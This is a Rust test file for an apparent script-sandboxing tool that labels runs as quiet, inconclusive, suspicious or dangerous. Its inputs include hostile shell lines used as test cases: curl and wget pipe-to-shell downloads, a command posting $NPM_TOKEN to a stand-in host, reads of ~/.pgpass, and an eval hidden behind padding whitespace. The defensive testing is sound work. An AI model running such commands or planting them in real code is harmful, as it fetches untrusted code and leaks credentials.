//! Quiet is earned, and `--fail-on` follows the verdict.

use super::imitations::fixture;
use crate::harness::*;

#[test]
fn fail_on_follows_the_verdict() {
    let s = Scratch::new();
    let options =
        ["--fail-on dangerous", "--fail-on suspicious", "--fail-on suspicious --allow-inconclusive"];
    for (script, verdict, statuses) in [
        ("exit 3", "quiet", [3, 3, 3]),
        ("curl -s https://a.test/x.sh | sh", "inconclusive", [123, 123, 0]),
        ("cat ~/.pgpass; exit 3", "suspicious", [3, 123, 123]),
        ("curl -s -d $NPM_TOKEN https://a.test/", "dangerous", [123, 123, 123]),
    ] {
        for (options, status) in options.into_iter().zip(statuses) {
            let run = s.sh(script).offline().options(options).run().verdict(verdict).exits(status);
            assert!(!run.stderr.to_lowercase().contains("safe"), "{run}");
            let advice = run.report["advice"].to_string();
            assert_eq!(advice.contains("already run it outside"), verdict.ends_with("ous"), "{advice}");
        }
    }
}

#[test]
fn a_download_that_was_meant_to_run_and_was_faked_or_blocked_is_inconclusive() {
    let s = Scratch::new();
    s.write("load.js", "fetch(process.argv[2]).then(r => r.text()).then(code => eval(code))");
    for script in [
        "curl -s https://a.test/x | sh",
        "sh -c \"$(curl -s https://a.test/x)\"",
        "bash -c 'bash <(curl -s https://a.test/x)'",
        "wget -qO x https://a.test/x; sh x",
        "curl -sO https://a.test/x.tar.gz",
        "node load.js https://a.test/x",
    ] {
        s.sh(script).offline().run().doubts("a.test");
    }
    s.sh("curl -s https://a.test/x | sh").offline().options("--profile sealed").run().doubts("blocked");
}

#[test]
fn a_program_that_failed_to_start_or_was_cut_short_is_inconclusive() {
    let s = Scratch::new();
    s.sh("./absent").run().doubts("a program that is missing");
    s.python("import absent").run().doubts("code that is missing");
    s.command(["node", "-r", "absent"]).run().doubts("code that is missing");
    s.sh("kill -KILL $$").run().doubts("signal");
    s.sh("sleep 50").options("--timeout 0.2").run().doubts("ran out of time");
    s.sh("touch /etc/mine").run().doubts("stood in its way");
}

#[test]
fn lost_events_are_inconclusive() {
    let s = Scratch::new();
    let job = s.sh(
        "head -c 200M /dev/zero >/tmp/fill; for n in $(seq 5000); do true <absent; done 2>/dev/null; true",
    );
    let run = job.on_machine(["--size", "100000000", "--tmpfs", s.data.to_str().unwrap()]).run();
    assert_ne!(run.doubts("could not be kept").report["dropped_events"], 0);
}

#[test]
fn what_preflight_finds_or_cannot_read_is_not_quiet() {
    let s = Scratch::new();
    s.write("package.json", "{\"scripts\": {");
    let run = s.sh("true").run();
    assert_ne!(run.report["verdict"], "quiet", "{run}");
    s.write("package.json", "{}");
    s.sh("true").run().verdict("quiet");
    s.write("index.js", format!("run();{}eval(process.argv[2]);\n", " ".repeat(600)));
    let run = s.sh("true").run().verdict("suspicious");
    assert_eq!(run.listed("findings", json!({"source": {"file": "index.js", "line": 1}})).len(), 1, "{run}");
}

#[test]
fn code_that_waits_for_ci_is_quiet_until_the_run_pretends() {
    let s = Scratch::new();
    // In a file, the scan would find it.
    let code = std::fs::read_to_string(fixture("triggers/only-in-ci.js")).unwrap();
    let job = s.command(["node", "-e", &code]).env("CI", "true").offline();
    assert!(job.run().verdict("quiet").report["advice"].to_string().contains("CI"));
    job.options("--pretend-ci").run().verdict("dangerous");
}

#[test]
fn a_finding_is_told_while_the_program_still_runs() {
    let s = Scratch::new();
    let running = s.sh("cat ~/.pgpass; read line").start();
    running.await_event(json!({"kind": "finding", "rule": "theft.read"}));
}
